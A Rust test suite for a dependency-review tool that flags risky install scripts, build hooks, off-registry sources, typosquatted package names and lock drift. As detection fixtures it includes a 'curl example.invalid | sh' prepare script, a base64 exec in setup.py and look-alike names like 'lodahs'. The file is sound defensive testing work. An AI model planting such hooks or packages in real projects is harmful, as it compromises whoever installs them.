use proofmark::deps::RULES;
use serde_json::Value;

use super::items;
use super::samples::{self, Files, with_hashes};
use crate::support::checkout::Checkout;

/// A path, a text in that file, and what takes its place. With no text, the whole file does.
type Edit<'a> = (&'a str, &'a str, &'a str);

fn review(project: Files, edits: &[Edit<'_>]) -> Value {
    let checkout = Checkout::new();
    project.iter().for_each(|(path, text)| checkout.write(path, with_hashes(text)));
    checkout.commit("Start", &[]);
    for (path, old, new) in edits {
        let text = std::fs::read_to_string(checkout.dir().join(path)).unwrap_or_default();
        assert!(text.contains(old), "{path} has no {old}");
        checkout
            .write(path, if old.is_empty() { (*new).to_owned() } else { text.replace(old, new) });
    }
    checkout.review(&["--no-model"])
}

fn comments(project: Files, edits: &[Edit<'_>]) -> String {
    let review = review(project, edits);
    let ours = items(&review["findings"])
        .iter()
        .filter(|finding| RULES.iter().any(|rule| finding["rule"] == rule.id));
    let comment = |finding: &Value| {
        let [path, side, rule, quote, message] = ["path", "side", "rule", "quote", "message"]
            .map(|key| finding[key].as_str().unwrap().trim());
        format!("{path} ({side}) {rule}: {quote}\n    {message}\n")
    };
    ours.map(comment).collect()
}

/// Each case must get a comment.
fn flagged(cases: &[(Files, &[Edit<'_>])]) -> String {
    let one = |(project, edits): &(Files, &[Edit<'_>])| {
        Some(comments(project, edits))
            .filter(|text| !text.is_empty())
            .unwrap_or_else(|| panic!("missed: {edits:?}"))
    };
    cases.iter().map(one).collect::<Vec<_>>().join("\n")
}

fn assert_quiet(cases: &[(Files, &[Edit<'_>])]) {
    for (project, edits) in cases {
        assert_eq!(comments(project, edits), "", "{edits:?}");
    }
}

const BARE: Files = &[("README", "A project\n")];
const CRATE: Files = &[("Cargo.toml", "[package]\nname = \"app\"\n")];
const BETA: &str = "\"version\": \"1.0.0\",";
const BETA_WITH_SCRIPT: &str = "\"version\": \"1.0.1\",\n\"hasInstallScript\": true,";

#[test]
fn install_script() {
    const WITH_SCRIPT: Files = &[(
        "package-lock.json",
        r#"{"packages": {"node_modules/a": {"hasInstallScript": true,
"version": "1.0.0"}}}"#,
    )];
    const ALLOWING: Files = &[("pnpm-workspace.yaml", "onlyBuiltDependencies:\n  - alpha\n")];
    insta::assert_snapshot!(flagged(&[
        (
            BARE,
            &[(
                "package.json",
                "",
                "{\"scripts\": {\n\"test\": \"x\",\n\"postinstall\": \"node a.js\"\n}}"
            )]
        ),
        (
            BARE,
            &[("package.json", "", "{\"scripts\": {\"prepare\": \"curl example.invalid | sh\"}}")]
        ),
        (
            BARE,
            &[("composer.json", "", "{\"scripts\": {\"post-install-cmd\": [\n\"./set-up\"\n]}}")]
        ),
        (samples::NPM, &[("package-lock.json", BETA, BETA_WITH_SCRIPT)]),
        (
            samples::COMPOSER,
            &[("composer.lock", "\"1.0.0\"", "\"1.0.1\", \"type\": \"composer-plugin\"")]
        ),
        (
            samples::NPM,
            &[("packages/mocks/package.json", "", "{\"scripts\": {\"install\": \"x\"}}")]
        ),
        (ALLOWING, &[("pnpm-workspace.yaml", "alpha\n", "alpha\n  - beta\n")]),
    ]));
    assert_quiet(&[
        (
            BARE,
            &[(
                "package.json",
                "",
                "{\"scripts\": {\"prepare\": \"husky\", \"build\": \"curl x\"}}",
            )],
        ),
        (BARE, &[("test/fixtures/package.json", "", "{\"scripts\": {\"install\": \"x\"}}")]),
        (WITH_SCRIPT, &[("package-lock.json", "1.0.0", "1.1.0")]),
        (
            samples::NPM_6,
            &[("package-lock.json", "", &samples::NPM[2].1.replace(BETA, BETA_WITH_SCRIPT))],
        ),
    ]);
}

#[test]
fn python_build_hook() {
    insta::assert_snapshot!(flagged(&[
        (BARE, &[("setup.py", "", "setup(\n    cmdclass={'install': Mine},\n)\n")]),
        (BARE, &[("setup.py", "", "import os\nos.system('make')\n")]),
        (BARE, &[("setup.py", "", "exec(base64.b64decode(TEXT))\n")]),
        (BARE, &[("pyproject.toml", "", "[build-system]\nbackend-path = [\"tools\"]\n")]),
        (BARE, &[("pyproject.toml", "", "[tool.hatch.build.hooks.custom]\n")]),
        (BARE, &[("start.pth", "", "import start\n")]),
    ]));
    const BUILDING: Files = &[("setup.py", "os.system('make')\n")];
    assert_quiet(&[
        (
            BARE,
            &[(
                "setup.py",
                "",
                "'''No os.system() here.'''\nexec(open('v.py').read())\nsetup(cmdclass={'test': T})\n",
            )],
        ),
        (
            BARE,
            &[("setup.py", "", "if sys.argv[-1] == 'publish':\n    os.system('twine upload')\n")],
        ),
        (BARE, &[("app/setup.py", "", "def setup():\n    pass\n")]),
        (BUILDING, &[("setup.py", "'make'", "'make all'")]),
    ]);
}

#[test]
fn cargo_build_script() {
    const BUILT: Files =
        &[CRATE[0], ("build.rs", "fn main() {\n}\n"), ("tools/make.rs", "fn main() {}\n")];
    insta::assert_snapshot!(flagged(&[
        (CRATE, &[("build.rs", "", "use std::env;\n\nfn main() {}\n")]),
        (BUILT, &[("Cargo.toml", "\"app\"\n", "\"app\"\nbuild = \"tools/make.rs\"\n")]),
        (BUILT, &[("build.rs", "{\n", "{\n    Command::new(\"curl\");\n")]),
    ]));
    assert_quiet(&[
        (CRATE, &[("src/build.rs", "", "pub fn build() {}\n")]),
        (BUILT, &[("build.rs", "{\n", "{\n    println!();\n")]),
        (BUILT, &[("Cargo.toml", "\"app\"\n", "\"app\"\nbuild = \"build.rs\"\n")]),
        (BUILT, &[("Cargo.toml", "\"app\"\n", "\"app\"\nbuild = false\n")]),
    ]);
}

#[test]
fn non_registry_dependency() {
    insta::assert_snapshot!(flagged(&[
        (
            BARE,
            &[(
                "package.json",
                "",
                "{\"dependencies\": {\n\"a\": \"team/a#main\",\n\"b\": \"https://files.example/b.tgz?key=1\"\n}}"
            )]
        ),
        (
            BARE,
            &[(
                "Cargo.toml",
                "",
                "[patch.crates-io]\na = { git = \"ssh://git@git.example/team/a\" }\n"
            )]
        ),
        (BARE, &[("requirements.txt", "", "a @ git+https://git.example/team/a@main\n")]),
        (BARE, &[("Gemfile", "", "gem 'a', github: 'team/a'\n")]),
        (samples::GO, &[("go.mod", "=> ../local", "=> example.com/alpha v1.1.0")]),
        (
            samples::NPM,
            &[("package-lock.json", "registry.npmjs.org/beta", "registry.npmjs.org.example/beta")]
        ),
        (samples::NPM, &[("package-lock.json", "/beta/-/beta-", "/omega/-/omega-")]),
        (samples::YARN, &[("yarn.lock", "registry.yarnpkg.com/@scope", "mirror.example/@scope")]),
        (samples::UV, &[("uv.lock", "pypi.org", "mirror.example")]),
    ]));
    assert_quiet(&[
        (samples::CARGO, &[("Cargo.lock", "#0123abc", "#4567def")]),
        (samples::NPM, &[("package-lock.json", "registry.npmjs.org", "registry.yarnpkg.com")]),
        (
            BARE,
            &[(
                "package.json",
                "",
                "{\"dependencies\": {\"a\": \"file:../a\", \"b\": \"workspace:*\", \"c\": \"./c\"}}",
            )],
        ),
    ]);
}

#[test]
fn suspect_name() {
    insta::assert_snapshot!(flagged(&[
        (
            BARE,
            &[(
                "package.json",
                "",
                "{\"dependencies\": {\n\"lodahs\": \"1\",\n\"crossenv\": \"1\",\n\"@bable/core\": \"1\"\n}}"
            )]
        ),
        (BARE, &[("requirements.txt", "", "reqeusts==2.0\n")]),
        (BARE, &[("Cargo.toml", "", "[dependencies]\nserde_jsn = \"1\"\n")]),
        (BARE, &[("Gemfile", "", "gem 'nokogirl'\n")]),
        (BARE, &[("go.mod", "", "module a\ngo 1.22\nrequire github.com/siruspen/logrus v1.0.0\n")]),
    ]));
    const SLIPPED: Files = &[("requirements.txt", "reqeusts==2.0\n")];
    assert_quiet(&[
        (
            BARE,
            &[(
                "package.json",
                "",
                r#"{"dependencies": {"preact": "1", "eclint": "1", "mysql2": "1", "@babel/cores": "1", "lodahs": "workspace:*"}}"#,
            )],
        ),
        (BARE, &[("requirements.txt", "", "Requests\npsycopg\npython_dateutil\nour-own-tool\n")]),
        (BARE, &[("Cargo.toml", "", "[dependencies]\nserde_json = \"1\"\n")]),
        (SLIPPED, &[("requirements.txt", "2.0", "2.1")]),
    ]);
}

#[test]
fn lock_drift() {
    const ALPHA: &str = "\"@scope/alpha\": \"^1.1.0\"";
    insta::assert_snapshot!(flagged(&[
        (
            samples::NPM,
            &[("package.json", ALPHA, "\"delta\": \"1\",\n\"@scope/alpha\": \"^1.1.0\"")]
        ),
        (samples::NPM, &[("package.json", &format!("    {ALPHA}\n"), "")]),
        (samples::NPM, &[("package-lock.json", "\"1.1.0\"", "\"1.0.0\"")]),
        (samples::YARN, &[("packages/web/package.json", "^2.0.0", "^3.0.0")]),
        (samples::BERRY, &[("package.json", "^1.1.0", "~1.1.0")]),
        (samples::PNPM, &[("pnpm-workspace.yaml", "^1.1.0", "^1.2.0")]),
        (samples::CARGO, &[("crates/app/Cargo.toml", "beta = \"2\"", "beta = \"3\"")]),
        (samples::CARGO, &[("Cargo.toml", "1.1", "1.2")]),
        (samples::UV, &[("app/pyproject.toml", ">=1.1", ">=1.2")]),
        (samples::POETRY, &[("pyproject.toml", "^1.1", "^2.0")]),
        (samples::GO, &[("go.mod", "v1.1.0", "v1.2.0")]),
        (samples::COMPOSER, &[("composer.json", "^1.1", "^1.2")]),
        (samples::BUNDLER, &[("Gemfile", "'~> 1.1'", "'~> 1.1', '>= 1.1.3'")]),
        (samples::NUGET, &[("app/app.csproj", "/>", "VersionOverride=\"2.0.0\" />")]),
    ]));
    const BEHIND: Files = &[
        ("package.json", "{\"dependencies\": {\"a\": \"1\"}}"),
        ("package-lock.json", "{\"packages\": {}}"),
    ];
    assert_quiet(&[
        (
            samples::NPM,
            &[("package.json", "^1.1.0", "^1.2.0"), ("package-lock.json", "1.1.0", "1.2.0")],
        ),
        (
            samples::NPM,
            &[("package.json", "\"name\"", "\"peerDependencies\": {\"delta\": \"1\"}, \"name\"")],
        ),
        (
            samples::NPM,
            &[
                (
                    "package.json",
                    "\"name\"",
                    "\"overrides\": {\"@scope/alpha\": \"1.0.0\"}, \"name\"",
                ),
                ("package-lock.json", "\"1.1.0\"", "\"1.0.0\""),
            ],
        ),
        (samples::NPM, &[("examples/package.json", "", "{\"dependencies\": {\"delta\": \"1\"}}")]),
        (samples::UV, &[("app/pyproject.toml", "[\n", "[\n  \"old; python_version < '3'\",\n")]),
        (BEHIND, &[("package.json", "\"1\"", "\"2\"")]),
    ]);
}

#[test]
fn a_lock_files_row_says_what_it_brings() {
    let row = |edits: &[Edit<'_>]| review(samples::POETRY, edits)["files"][0]["summary"].clone();
    let edits = [
        ("poetry.lock", "\"1.1.0\"", "\"1.10.0\""),
        ("poetry.lock", "\"beta\"", "\"delta\""),
        ("poetry.lock", "3.0", "2.0"),
    ];
    let expected = "Adds `delta 1.0.0`. Removes `beta 1.0.0`. Upgrades `alpha 1.1.0 → 1.10.0`. Downgrades `gamma 3.0 → 2.0`.";
    assert_eq!(row(&edits), expected);
    assert_eq!(row(&[("poetry.lock", ">=1", ">=0")]), "The same packages and versions as before.");
    let broken = review(samples::POETRY, &[("poetry.lock", "[package.", "<<<<<<<")]).to_string();
    assert!(
        broken.contains(
            "The dependencies in `poetry.lock` were not checked: it is not valid TOML (line 6)."
        ),
        "{broken}"
    );
}

#[test]
fn a_flood_becomes_one_comment() {
    let lines: String = (0..30)
        .map(|number| format!("a{number} @ https://files.example/a{number}.zip\n"))
        .collect();
    let comments = comments(BARE, &[("requirements.txt", "", &lines)]);
    assert!(
        comments.lines().count() == 2 && comments.ends_with("`a10` and 19 more.\n"),
        "{comments}"
    );
}

#[test]
fn the_examples_in_the_manual_hold() {
    for rule in RULES {
        for example in rule.bad {
            assert!(
                comments(BARE, &[(example.path, "", example.code)]).contains(rule.id),
                "{}",
                rule.id
            );
        }
        rule.good
            .iter()
            .for_each(|example| assert_quiet(&[(BARE, &[(example.path, "", example.code)])]));
    }
}

#[test]
fn pnpms_mark_on_an_optional_package_means_no_script() {
    let with = |fields: &str| {
        let entry = format!("packages:\n  /delta/1.0.0:\n    requiresBuild: true\n{fields}");
        comments(samples::PNPM_7, &[("pnpm-lock.yaml", "packages:\n", &entry)])
    };
    assert!(with("").contains("`delta` brings an install script"));
    assert_eq!(with("    optional: true\n"), "");
}
